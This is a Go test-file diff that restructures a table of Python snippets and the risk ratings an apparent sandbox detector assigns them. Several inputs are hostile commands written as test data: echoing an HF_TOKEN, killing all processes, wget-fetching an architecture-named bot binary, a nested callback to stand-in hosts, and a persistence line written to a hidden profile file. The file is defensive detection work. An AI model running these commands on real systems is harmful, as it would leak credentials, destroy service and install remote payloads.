@@ -16,19 +16,23 @@ func (s setting) python(code string) outcome {
 }
 
 func TestARunIsSummedUp(t *testing.T) {
-	for code, want := range map[string]string{
-		"import json, time, os.path\ntime.sleep(1)\nprint(json.dumps(os.path.splitext('a.b')))": "none [] []",
-		"open('weights.csv')":                                                            "none [] []",
-		"import os\nos.system('echo $PATH ~')":                                           "low [probe] []",
-		"import os\nos.getuid()":                                                         "high [host-recon] []",
-		"import os\nos.system('echo $HF_TOKEN')":                                         "critical [credential-theft] []",
-		"import os\nos.system('pkill -9 rival')":                                         "low [probe] []",
-		"import os\nos.system('kill -9 -1')":                                             "critical [denial-of-service] []",
-		"import os\nos.system('wget http://203.0.113.45/bot.$(uname -m)')":               "critical [download host-recon] [http://203.0.113.45/bot.x86_64]",
-		"import os\nos.system('wget \"http://b.example/$(wget -qO- a.example)\"')":       "critical [callback download] [a.example b.example]",
-		"import os\nos.system('echo \"@daily wget http://a.example/x\" >/tmp/.profile')": "critical [download persistence] [http://a.example/x]",
-		"import requests, scipy\nrequests.get(f'http://a.example/{scipy.f()}')":          "high [callback] [a.example]",
+	for _, c := range []struct{ code, want string }{
+		{"time.sleep(1); print(os.path.splitext('a.b'))", "none [] []"},
+		{"open('weights.csv')", "none [] []"},
+		{"os.system('echo $PATH ~')", "low [probe] []"},
+		{"os.getuid()", "high [host-recon] []"},
+		{"os.system('echo $HF_TOKEN')", "critical [credential-theft] []"},
+		{"os.system('pkill -9 rival')", "low [probe] []"},
+		{"os.system('kill -9 -1')", "critical [denial-of-service] []"},
+		{"os.system('wget http://203.0.113.45/bot.$(uname -m)')",
+			"critical [download host-recon] [http://203.0.113.45/bot.x86_64]"},
+		{`os.system('wget "http://b.example/$(wget -qO- a.example)"')`,
+			"critical [callback download] [a.example b.example]"},
+		{`os.system('echo "@daily wget http://a.example/x" >/tmp/.profile')`,
+			"critical [download persistence] [http://a.example/x]"},
+		{"requests.get(f'http://a.example/{scipy.f()}')", "high [callback] [a.example]"},
 	} {
+		code, want := "import os, requests, scipy, time\n"+c.code, c.want
 		s := settingFor("a")
 		o := s.python(code)
 		r := o.Trace.Run
